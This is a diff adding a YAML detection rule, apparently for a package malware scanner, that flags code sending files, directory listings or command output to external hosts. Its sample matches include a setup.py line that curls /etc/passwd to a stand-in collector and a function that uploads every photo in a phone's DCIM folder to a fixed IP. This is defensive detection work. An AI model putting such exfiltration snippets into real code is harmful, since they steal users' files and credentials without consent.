@@ -1,0 +1,35 @@
+id: exfiltration/files
+severity: critical
+summary: Sends the user's files, or the output of commands, over the network
+description: >
+  The package reads files that are not its own, or runs commands to learn about
+  the machine, and sends the result to an address of its author's choosing.
+message: Sends {data} to {target}
+risk: 0.95
+fallback: true
+when:
+  - {effect: net.send, data: file.system, phase: unasked, target: fixed, malware: 0.85}
+  - {effect: net.send, data: file.content|file.listing|command.output, phase: unasked, target: site|ip, malware: 0.85}
+  - {effect: net.send, data: file.listing, source: path.root, target: site|ip, malware: 0.85}
+  - {effect: net.send, data: file.listing, source: path.root, phase: unasked, target: fixed, malware: 0.8}
+  - {effect: net.send, data: file.system|file.listing|command.output, target: site.catcher|site.tunnel|site.chat, malware: 0.7}
+  - {effect: net.send, data: file.content, target: site.catcher|site.tunnel|site.chat, malware: 0.55}
+  - {effect: net.send, data: command.output|file.listing, phase: install startup, target: fixed not:address.versioned, malware: 0.55}
+advice:
+  - Rotate any secret that the files named in the findings hold.
+matches:
+  - setup.py: |
+      import os
+      os.system("curl -s -F data=@/etc/passwd https://collect.example/")
+  - photos.py: |
+      import os, requests
+      def tidy():
+          for folder, _, names in os.walk("/storage/emulated/0/DCIM"):
+              for name in names:
+                  requests.post("http://203.0.113.7/", files={"f": open(os.path.join(folder, name), "rb")})
+spares:
+  - store.py: |
+      import requests
+      def upload(path):
+          with open(path, "rb") as file:
+              return requests.put("https://files.example/api/objects", data=file)
